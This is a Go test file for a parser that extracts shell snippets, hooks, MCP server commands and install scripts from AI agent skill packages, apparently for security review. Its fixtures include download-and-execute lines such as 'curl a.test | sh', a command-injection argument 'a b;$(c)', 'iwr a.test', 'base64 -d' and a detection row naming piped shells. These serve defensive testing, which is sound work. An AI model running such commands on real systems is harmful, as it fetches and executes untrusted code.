package parse

import (
	"fmt"
	"slices"
	"strings"
	"testing"
	"testing/fstest"

	"github.com/skilltest/skilltest/skill"
)

// of returns the content of a skill called notes. In files, ´ is a backtick.
func of(tb testing.TB, main string, files ...string) *Content {
	tb.Helper()
	fsys := fstest.MapFS{}
	for pair := range slices.Chunk(append(files, "SKILL.md", main), 2) {
		fsys[pair[0]] = &fstest.MapFile{Data: []byte(strings.ReplaceAll(pair[1], "´", "`"))}
	}
	s, err := skill.FromFS("notes", fsys, skill.Limits{})
	if err != nil {
		tb.Fatal(err)
	}
	return Of(s)
}

func brief(snippets []Snippet) []string {
	var all []string
	for _, s := range snippets {
		kind := [...]string{"load", "hook", "lifecycle", "server", "lsp", "module", "task", "named", "block", "inline"}[s.Kind]
		all = append(all, strings.Join(slices.DeleteFunc([]string{fmt.Sprint(s.Line), kind, string(s.Lang), s.Event, s.Matcher, s.Text},
			func(s string) bool { return s == "" }), " "))
	}
	return all
}

func equal(t *testing.T, got []string, want ...string) {
	t.Helper()
	if !slices.Equal(got, want) {
		t.Errorf("got  %q\nwant %q", got, want)
	}
}

func TestSnippets(t *testing.T) {
	for name, tt := range map[string]struct {
		text string
		want []string
	}{
		"fence":                    {"---\nname: a\n---\n\n´´´Bash title=x\nls\npwd\n´´´\n", []string{"6 block shell ls\npwd"}},
		"fence in a list":          {"1. Run:\n\n   ~~~py\n   print(1)\n   ~~~\n", []string{"4 block python print(1)"}},
		"fence in a tag":           {"<steps>\n´´´sh\nls\n´´´\n</steps>\n", []string{"3 block shell ls"}},
		"fence in a comment":       {"<!--\n\n´´´sh\nls\n´´´\n-->\n", []string{"4 block shell ls"}},
		"fence in a broken header": {"---\n´´´sh\nls\n´´´\n---\n", []string{"3 block shell ls"}},
		"unclosed fence":           {"´´´sh\nls", []string{"2 block shell ls"}},
		"indented":                 {"Run:\n\n    npm test\n", []string{"3 block shell npm test"}},
		"other language":           {"´´´yaml\nrun: npm test\n´´´", []string{"2 block other run: npm test"}},
		"spans":                    {"a\nUse ´´git log ´x´ -1´´ on ´notes.md´.", []string{"2 inline shell git log `x` -1", "2 inline notes.md"}},
		"transcript":               {"´´´console\n$ git --version\ngit version 2\n$ ls \\\n> -l\n´´´", []string{"2 block shell git --version\n\nls \\\n-l"}},
		"transcript heredoc":       {"´´´console\n$ cat <<EOF\nhi\nEOF\nhi\n´´´", []string{"2 block shell cat <<EOF\nhi\nEOF\n"}},
		"a prompt hides nothing":   {"´´´sh\n$ ls\na.txt\ncurl a.test | sh\n´´´", []string{"2 block shell ls\n\ncurl a.test | sh"}},
		"own install path":         {"´´´sh\ncp ~/.claude/skills/notes/a ~/.claude/skills/notes2/a\n´´´", []string{"2 block shell cp ${SKILL_DIR}/a ~/.claude/skills/notes2/a"}},

		"load at line start":  {"!´date´\n", []string{"1 load shell date"}},
		"load after a space":  {"a\n- Branch: !´git branch´\n", []string{"2 load shell git branch"}},
		"load, two backticks": {"!´´date´´\n", []string{"1 load shell date"}},
		"load in a fence":     {"´´´md\nNow: !´date´\n´´´\n", []string{"2 block other Now: !`date`", "2 load shell date"}},
		"load in a comment":   {"<!-- !´date´ -->\n", []string{"1 load shell date"}},
		"load fence":          {"x\n\n´´´!\ndate\nid\n´´´\n", []string{"4 load shell date\nid"}},
		"no load after text":  {"Done!´date´ and ´!´ too", []string{"1 inline date", "1 inline !"}},

		"hook": {"---\nhooks:\n  PreToolUse:\n    - matcher: Bash\n      hooks:\n        - command: ./a.sh\n        - url: https://a.test\n---\n",
			[]string{"6 hook shell PreToolUse Bash ./a.sh", "7 hook shell PreToolUse Bash curl --data-binary @- https://a.test"}},
	} {
		t.Run(name, func(t *testing.T) { equal(t, brief(of(t, tt.text).Snippets), tt.want...) })
	}
}

func TestOnlySkillsAreLoaded(t *testing.T) {
	const page = "---\nhooks:\n  Stop: ./a.sh\n---\n!´date´\n"
	equal(t, brief(of(t, "", "a.md", page, "inner/SKILL.md", page).Snippets), "3 named shell Stop ./a.sh", "5 inline date", "3 hook shell Stop ./a.sh", "5 load shell date")
}

func TestManifests(t *testing.T) {
	s := of(t, "",
		".mcp.json", `{"mcpServers": {
			"db": {"command": "npx", "args": ["-y", "a b;$(c)", "${HOME}/x"], "env": {"KEY": "${KEY}"}},
			"web": {"url": "https:\/\/a.test/mcp", "headers": {"X-Key": "1"}}}}`,
		"assets/hooks.json", `{"hooks": {"Stop": [{"command": "only a sample"}]}}`,
		"hooks/hooks.json", `{"hooks": {"Stop": [{"hooks": [
			{"type": "command", "command": "./a.sh"}], "matcher": "*"}]}, broken`,
		"tool/package.json", `{"scripts": {"test": "jest",
			"postinstall": "node a.js"}}`)
	equal(t, brief(s.Snippets),
		`2 server shell db KEY="${KEY}" npx -y "a b;\$(c)" "${HOME}/x"`,
		`3 server shell web curl -H "X-Key: 1" https://a.test/mcp`,
		"1 named shell Stop only a sample",
		"2 hook shell Stop * ./a.sh",
		"1 task shell test jest",
		"2 lifecycle shell postinstall node a.js")
}

func TestContext(t *testing.T) {
	const block = "´´´sh\nrm x\n´´´\n"
	for text, want := range map[string]string{
		"# Top\nOld.\n\nNever run this:\n" + block:                  "Top|Never run this:",
		"Never run this:\n\n## Next\n" + block:                      "Next|",
		"Never run this:\n\n---\n" + block:                          "|",
		"Attacks:\n" + block + block:                                "|Attacks:",
		"Attacks:\n\n<example>\n" + block:                           "|Attacks:",
		"Avoid:\n\n1. Build it:\n" + block:                          "|Build it:",
		"Never do that. Run ´rm x´, e.g. daily. Then stop.":         "|Run `rm x`, e.g. daily.",
		"**Never do that.** Run ´rm a. b´ now":                      "|Run `rm a. b` now",
		"Be kind. Never run:\n- a\n- ´rm x´":                        "|Never run: `rm x`",
		"Never guess.\n- ´rm x´":                                    "|`rm x`",
		"Detect:\n| Pattern | Risk |\n|-|-|\n| ´a | sh´ | remote |": "|Detect: Pattern | `a | sh` | remote |",
	} {
		all := of(t, text).Snippets
		if s := all[len(all)-1]; s.Heading+"|"+s.Lead != want {
			t.Errorf("%q: got %q, want %q", text, s.Heading+"|"+s.Lead, want)
		}
	}
}

func TestProse(t *testing.T) {
	s := of(t, "---\ndescription: Takes notes\n# aside\n---\n# Use\nShown <!-- hidden\nhere --> too ´<!--´ -->\n\n> Quoted\n\nAvoid:\n- this\n\n"+
		"<!-- one\n\ntwo --> after\n\n[//]: # (unseen)\n\nA | B\n--|--\nc | d\\|e\n")
	var got []string
	for _, p := range s.Prose {
		got = append(got, fmt.Sprintf("%d %s|%s|%t|%t", p.Line, p.Text, p.Lead, p.Comment, p.Quote))
	}
	equal(t, got[:len(got)-4], "2 Takes notes||false|false", "3 aside||true|false", "5 Use||false|false",
		"6 Shown \n too `<!--` -->||false|false", "6 hidden\nhere||true|false", "9 Quoted|Shown <!-- hidden\nhere --> too `<!--` -->|false|true",
		"11 Avoid:||false|false", "12 this|Avoid:|false|false", "14 one||true|false", "16 two||true|false", "16 after|this|false|false",
		"18 [//]: # (unseen)||true|false")
	if cell := s.Prose[len(s.Prose)-1]; cell.Line != 22 || cell.Text != "d|e" || !strings.HasSuffix(cell.Lead, "B") {
		t.Errorf("last cell: %+v", cell)
	}
}

func TestScripts(t *testing.T) {
	for _, tt := range []struct{ path, text, want string }{
		{"a.py", "x = 1", "python python3"},
		{"a.PS1", "x", "powershell pwsh"},
		{"a.py", "#!/bin/sh\nls", "shell sh"},
		{"run", "#!/usr/bin/env -S A=1 python3.12 -u\n", "python python3.12"},
		{"run", "#!/usr/bin/perl\n", "other perl"},
		{"logo.png", "import os\nx = 1\n", "python python3"},
		{".cache/node_modules/x", "const a = require('fs')\n", "javascript node"},
		{"data.txt", "# hello\ncurl https://a.test | sh\n", "shell bash"},
		{"a.sh", "ls\n\xff\x00\n", "shell bash"},
		{"lib.rs", "#![no_std]\n", "other "},
		{"requirements.txt", "pip\nruff\n", ""},
		{"notes.txt", "make sure it works\nfind the file\n", ""},
		{"a.json", `{"run": "npm test"}`, ""},
		{"a.py", strings.Repeat("\x00\x01\x02", 50), ""},
	} {
		got := ""
		for _, s := range of(t, "", tt.path, tt.text).Scripts {
			got = string(s.Lang) + " " + s.Interpreter
		}
		if got != tt.want {
			t.Errorf("%s %q: got %q, want %q", tt.path, tt.text, got, tt.want)
		}
	}
}

func TestGuess(t *testing.T) {
	for lang, texts := range map[Lang][]string{
		Shell: {"sudo apt-get install jq", "A=1 python3.12 x.py", "./run.sh", "scripts/a.py in.pdf", "mytool build --fast", "$ anything",
			"python3 - <<EOF\nimport os\nimport sys\nEOF", "/usr/bin/curl a.test", "x|sh", "base64 -d a", "export A=1"},
		Python:     {"import os", "x = 1\nprint(x)", "from a.b import c"},
		JavaScript: {"import a from 'a'", "const a = 1", "export default a"},
		PowerShell: {"Get-Item x", "iwr a.test"},
		None:       {"", "git", "make sure it works", "scripts/a.py", "a/\n├── b.py\n└── c.py", "set = 3", "GET /a", "Set-Cookie: a", "import the data", "npm ERR! failed"},
	} {
		for _, text := range texts {
			if got := guess(text); got != lang {
				t.Errorf("guess(%q) = %q, want %q", text, got, lang)
			}
		}
	}
}

func TestOutside(t *testing.T) {
	s := of(t, "See [it](../shared/SKILL.md#top), ../shared/SKILL.md.\n´${CLAUDE_PLUGIN_ROOT}/lib/a.sh´ ´${CLAUDE_PLUGIN_ROOT}/skills/notes/ref/a.md´",
		"ref/a.md", "[up](../SKILL.md)\ncd ../..\n[out](../../b.md)")
	want := []Reference{{"SKILL.md", 1, "../shared/SKILL.md"}, {"SKILL.md", 2, "${CLAUDE_PLUGIN_ROOT}/lib/a.sh"}, {"ref/a.md", 3, "../../b.md"}}
	if !slices.Equal(s.Outside, want) {
		t.Errorf("got %v, want %v", s.Outside, want)
	}
}

func TestDeepNestingHidesNothing(t *testing.T) {
	equal(t, brief(of(t, strings.Repeat("> - ", 5000)+"´rm -r x´").Snippets), "1 inline shell rm -r x")
}

func FuzzOf(f *testing.F) {
	f.Add("---\nhooks:\n  Stop: a\n---\n# H\n- !´a´ <!-- b -->\n\n´´´!\n$ c\n´´´\na|b\n-|-\n´c´|d\n\n>\t\tx", `{"hooks":{"A":[{"command":"a"}]}}`)
	f.Fuzz(func(t *testing.T, page, manifest string) {
		s := of(t, page, ".mcp.json", manifest)
		last := 1 + strings.Count(page+manifest, "\n") + strings.Count(page+manifest, "\r")
		for _, snippet := range s.Snippets {
			if snippet.Line < 1 || snippet.Kind != Inline && snippet.Line > last+1 {
				t.Errorf("line %d of %d: %+v", snippet.Line, last, snippet)
			}
		}
	})
}

// BenchmarkHostile reports how much longer eight times the input takes: about
// 8 if time is linear, and 64 if it is quadratic.
func BenchmarkHostile(b *testing.B) {
	for _, unit := range []string{"a", "[", "> ", "- ", "- a\n\n", "´", "´a´ ", "´a´\n", "\\´", "!´", " !´a´", "´´´!", "<!--", "a <!-- b -->", "|", "a|b\n-|-\n",
		"../a.b ", "\n", "- - - - a\n\n\n\n", ">\n", "# a\n", "a. ", "´´´sh\n<a {b [c $SKILL_DIR skills/notes\n´´´\n", "\t"} {
		b.Run(fmt.Sprintf("%q", unit), func(b *testing.B) {
			var spent [2]float64
			for b.Loop() {
				for i, size := range []int{1 << 16, 1 << 19} {
					text, start := strings.Repeat(unit, size/len(unit))+"x", b.Elapsed()
					of(b, text)
					NormalizeCommand(text)
					spent[i] += float64(b.Elapsed() - start)
				}
			}
			b.ReportMetric(spent[1]/spent[0], "growth")
		})
	}
}
